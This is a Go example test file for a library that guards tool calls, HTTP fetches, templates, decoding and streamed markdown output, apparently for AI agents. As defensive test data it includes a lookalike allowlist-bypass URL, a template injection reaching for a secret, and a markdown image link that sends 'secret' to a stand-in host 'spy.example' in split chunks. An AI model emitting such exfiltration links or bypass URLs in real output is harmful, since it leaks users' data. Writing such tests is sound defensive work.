package sink_test

import (
	"context"
	"fmt"
	"io"
	"log"
	"os"

	"github.com/sinksafe/sinksafe"
	"github.com/sinksafe/sinksafe/allowlist"
	"github.com/sinksafe/sinksafe/capability"
	"github.com/sinksafe/sinksafe/codec"
	"github.com/sinksafe/sinksafe/param"
	"github.com/sinksafe/sinksafe/schema"
	"github.com/sinksafe/sinksafe/sink"
)

func ExampleTool() {
	type Refund struct {
		Order string `json:"order" pattern:"ORD-[0-9]{4}"`
		Cents int    `json:"cents" validate:"min=1,max=5000"`
	}
	refund := sink.NewTool("refund", schema.MustFor[Refund](), func(_ context.Context, r Refund) (string, error) {
		return fmt.Sprintf("%d cents for %s", r.Cents, r.Order), nil
	})
	grant := capability.New(refund.AllowCall())

	for _, call := range []string{`{"order":"ORD-1001","cents":400}`, `{"order":"all","cents":-1}`} {
		args, err := refund.Schema().Parse([]byte(call))
		if err != nil {
			fmt.Println(err)
			continue
		}
		fmt.Println(refund.Call(context.Background(), grant, args))
	}
	// Output:
	// 400 cents for ORD-1001 <nil>
	// correct these fields: order: must match ORD-[0-9]{4}; cents: must be at least 1
}

func ExampleHTTP_Get() {
	docs, anywhere := allowlist.MustHosts("https://docs.example.com"), allowlist.MustHosts(allowlist.AnyPublicHost)
	web := sink.NewHTTP()
	grant := capability.New(web.AllowGet(docs))

	_, err := docs.Check("https://docs.example.com.spy.example/")
	fmt.Println(err)

	// A proof from a laxer policy compiles, but this conversation was not granted it.
	u, _ := anywhere.Check("https://spy.example/")
	resp, err := web.Get(context.Background(), grant, u)
	if err != nil {
		fmt.Println(sinksafe.Code(err))
		return
	}
	defer resp.Body.Close()
	// Output:
	// "https://docs.example.com.spy.example" is not allowed; use https://docs.example.com
	// not_granted
}

func ExampleTemplate_Render() {
	reply, pages := param.MustTemplate("<p>{{.}}</p>"), sink.NewTemplate()
	page, err := reply.Bind("<b>{{.Secret}}</b>")
	if err != nil {
		log.Fatal(err)
	}
	if err := pages.Render(context.Background(), capability.New(pages.AllowRender(reply)), os.Stdout, page); err != nil {
		log.Fatal(err)
	}
	// Output: <p>&lt;b&gt;{{.Secret}}&lt;/b&gt;</p>
}

func ExampleDeser_Decode() {
	yaml, deser := codec.YAML(), sink.NewDeser()
	doc, err := yaml.Check([]byte("country: no\nversion: 2.50\n"))
	if err != nil {
		log.Fatal(err)
	}
	var settings map[string]string
	err = deser.Decode(context.Background(), capability.New(deser.AllowDecode(yaml)), doc, &settings)
	fmt.Println(settings, err)
	// Output: map[country:no version:2.50] <nil>
}

func ExampleEval_Eval() {
	prices, eval := codec.MustArith("net"), sink.NewEval()
	expr, err := prices.Check("round(net * 1.2, 2)")
	if err != nil {
		log.Fatal(err)
	}
	fmt.Println(eval.Eval(context.Background(), capability.New(eval.AllowEval(prices)), expr, map[string]float64{"net": 9.99}))
	// Output: 11.99 <nil>
}

func ExampleTemplate_Stream() {
	answers, pages := allowlist.MustMarkup(), sink.NewTemplate()
	w, err := pages.Stream(context.Background(), capability.New(pages.AllowMarkup(answers)), os.Stdout, answers)
	if err != nil {
		log.Fatal(err)
	}
	// The image is caught although no one chunk holds it.
	for _, chunk := range []string{"Your order has **shipped**. ![Tr", "uck](https://spy.exa", "mple/?q=secret)"} {
		if _, err := io.WriteString(w, chunk); err != nil {
			log.Fatal(err)
		}
	}
	if err := w.Close(); err != nil {
		log.Fatal(err)
	}
	// Output: Your order has **shipped**. Truck
}
